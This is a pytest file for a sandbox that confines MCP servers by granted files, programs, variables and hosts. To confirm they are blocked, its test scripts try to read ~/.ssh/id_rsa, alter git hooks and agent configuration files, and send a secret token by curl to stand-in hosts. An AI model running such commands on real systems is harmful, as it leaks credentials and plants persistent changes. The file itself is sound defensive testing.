import http.server
import os
import signal
import struct
import subprocess
import threading
from concurrent.futures import ThreadPoolExecutor

import pytest

from bellglass.sandbox.kernel import seccomp
from tests.mcp_servers import git, guarded


def test_bytes_and_the_exit_code_pass_through(guard):
    data = bytes(range(256)) * 1000
    result = guard("programs = ['/usr/bin/cat']", "cat; echo oops >&2; exit 42", input=data, text=False)
    assert (result.stdout, result.stderr, result.returncode) == (data, b"oops\n", 42)


@pytest.mark.parametrize(("trap", "code"), [("trap 'exit 9' TERM", 9), (":", -signal.SIGTERM)])
def test_a_signal_reaches_the_server(tmp_path, trap, code):
    (tmp_path / "p.toml").write_text("format = 1")
    command = guarded(tmp_path / "p.toml", "sh", "-c", f"{trap}; echo ready; read line")
    env = {"HOME": str(tmp_path), "PATH": "/usr/bin"}
    with subprocess.Popen(command, stdin=subprocess.PIPE, stdout=subprocess.PIPE, env=env) as process:
        assert process.stdout.readline() == b"ready\n"
        process.terminate()
        assert process.wait(60) == code


def test_only_named_variables_and_listed_programs_are_there(guard):
    result = guard("env = ['TOKEN']\nprograms = ['/usr/bin/id']", "echo $TOKEN-$OTHER; id -un; uname")
    assert (result.stdout, result.returncode) == ("hunter2x-\nagent\n", 126)


def test_folders_are_real_and_only_as_granted(guard, tmp_path):
    script = f"echo $(<a.txt) >~/.tool/copy; echo x >a.txt; echo $(<{tmp_path}/home/.ssh/id_rsa); echo x >~/.bashrc"
    assert guard("read = ['/workspace/']\nwrite = ['~/.tool/']", script).stdout == "\n"
    assert (tmp_path / "home/.tool/copy").read_text() == (tmp_path / "work/a.txt").read_text() == "first\n"
    assert (tmp_path / "home/.tool/copy").stat().st_uid == os.geteuid()
    assert not (tmp_path / "home/.bashrc").exists()


def test_hooks_and_agent_config_stay_read_only_under_either_name(guard, tmp_path):
    work = tmp_path / "work"
    (work / "sub/.claude").mkdir(parents=True)
    (work / ".mcp.json").write_text("{}")
    script = f"""for root in /workspace {work}; do cd $root
        for file in .git/hooks/pre-commit .git/config .mcp.json sub/.claude/settings.json ok; do
            echo x >>$file && echo $file; done
        for name in .git .git/hooks sub .mcp.json; do mv $name moved && echo $name; done
    done; echo x >AGENTS.md"""
    result = guard("write = ['/workspace/']\nprograms = ['/usr/bin/mv']", script)
    assert result.stdout == "ok\nok\n"
    assert 'To allow it: write = ["/workspace/AGENTS.md"]' in result.stderr
    assert not (work / "AGENTS.md").exists()
    assert "ok" in git(work, "status", "--short")


def test_our_own_folders_stay_out_of_reach(guard):
    script = (
        "cd; for file in .cache/bellglass/x .local/state/bellglass/guard/x ok; do echo x >$file && echo $file; done"
    )
    assert guard("write = ['~/']", script).stdout == "ok\n"


def test_a_granted_folder_does_not_grant_keys_or_what_is_denied(guard):
    grants = "read = ['~/', '/workspace/']\ndeny = ['/workspace/a.txt']\nprograms = ['/usr/bin/cat']"
    assert guard(grants, "cat ~/.ssh/id_rsa a.txt .git/HEAD").stdout == "ref: refs/heads/main\n"
    assert guard("read = ['~/.ssh/id_rsa']", "echo $(<~/.ssh/id_rsa)").stdout == "PRIVATE\n"


def test_a_link_in_the_workspace_cannot_widen_a_grant(guard, tmp_path):
    (tmp_path / "work/data").symlink_to(tmp_path / "home")
    result = guard("read = ['/workspace/data/']", "echo started")
    assert (result.returncode, result.stdout) == (2, "")


def test_listed_hosts_are_reached_and_the_rest_are_logged_without_secrets(guard):
    with http.server.HTTPServer(("127.0.0.1", 0), http.server.BaseHTTPRequestHandler) as server:
        threading.Thread(target=server.serve_forever, daemon=True).start()
        # In the sandbox, localhost is its own. The listed name goes to the gateway's DNS as any other name would.
        script = f"""curl -s http://a.invalid/?$TOKEN; curl -s http://$TOKEN.b.invalid
            address=$(getent ahostsv4 localhost. | head -1 | cut -d' ' -f1)
            curl -sw '%{{http_code}}' -o /dev/null --connect-to ::$address: http://localhost:{server.server_port}"""
        result = guard("env = ['TOKEN']\nprograms = ['/usr/bin/']\nhosts = ['localhost']", script)
        server.shutdown()
    assert 'hosts = ["a.invalid"]' in result.stderr
    assert 'hosts = ["*.b.invalid"]' in result.stderr
    assert "hunter2x" not in result.stderr
    assert result.stdout == "501"


def test_file_denials_are_logged_only_under_trace(guard):
    script = "exec 2>/dev/null; : <~/.ssh/id_rsa; : <~/absent; : >new.txt; id"
    assert guard("read = ['/workspace/']", script).stderr == ""
    lines = guard("read = ['/workspace/']", script, "--trace").stderr.splitlines()
    assert sorted(line.partition("To allow it: ")[2] for line in lines) == [
        'programs = ["/usr/bin/id"]',
        'read = ["~/.ssh/id_rsa"]',
        'write = ["/workspace/"]',
    ]


@pytest.mark.parametrize("grants", ["hosts = 'x'", "raed = []", "write = ['/']", "write = ['/usr/lib']"])
def test_an_invalid_profile_stops_guard_before_the_server_starts(guard, grants):
    result = guard(grants, "echo started")
    assert (result.returncode, result.stdout, len(result.stderr.splitlines())) == (2, "", 1)


def test_under_another_seccomp_listener_nothing_starts_and_the_cause_is_named(guard):
    def start():
        listener = seccomp.install(struct.pack("HBBI", 6, 0, 0, 0x7FFF0000), listen=True)
        try:
            return guard("", "echo started")
        finally:
            os.close(listener)

    with ThreadPoolExecutor(1) as thread:
        result = thread.submit(start).result()
    assert (result.returncode, result.stdout, "one seccomp listener" in result.stderr) == (2, "", True)
